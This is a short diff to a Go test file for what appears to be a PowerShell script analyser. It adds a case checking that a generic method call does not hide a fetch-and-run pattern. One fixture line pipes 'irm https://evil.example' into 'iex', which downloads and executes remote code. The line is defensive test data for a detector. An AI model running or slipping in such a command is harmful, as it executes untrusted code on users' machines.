@@ -147,3 +147,10 @@ func TestAFunctionIsWalkedOnceForEachKindOfInput(t *testing.T) {
 		"runs-fetched evil.example": {busy + "Run 'dir'; Run " + loader, busy + "Named; $named = " + loader + "; Named"},
 	})
 }
+
+func TestAGenericMethodHidesNothing(t *testing.T) {
+	bench.Check(t, map[string][]string{
+		"":                          {"function f { [array]::Empty[int]() }\ndir"},
+		"runs-fetched evil.example": {"function f { [array]::Empty[int]() }\nirm https://evil.example | iex"},
+	})
+}
